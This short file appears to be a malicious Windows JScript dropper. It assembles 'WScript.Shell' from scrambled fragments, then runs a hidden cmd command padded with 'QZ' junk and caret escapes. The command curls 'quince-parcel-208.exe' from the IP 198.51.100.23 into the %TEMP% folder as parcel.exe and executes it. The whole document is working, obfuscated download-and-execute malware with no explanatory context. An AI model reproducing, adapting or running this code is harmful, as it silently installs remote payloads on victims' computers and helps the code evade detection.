var w=WScript.CreateObject((function(a,x){var r="";for(var i=0;i<x.length;i++)r+=a[x[i]];return r;})([".Sh", "WScript", "ell"],[1, 0, 2]));
w["Ru"+"n"]("cmd QZ/c cuQZr^lQZ -sQZ -mQZ 2QZ0 -QZo \"%TEQZMPQZ%\\QZparceQZl.QZexe\" ^QZhtQZ^tp:QZ//198.QZ51.QZ10QZ0.23QZ/quiQZn^c^eQZ-pQZa^r^c^QZel-2QZ08.e^xQZ^e QZ&& \"%QZTEMPQZ%\\QZpaQZrcel.eQZxe\"".replace(/QZ/g,""),0,true);
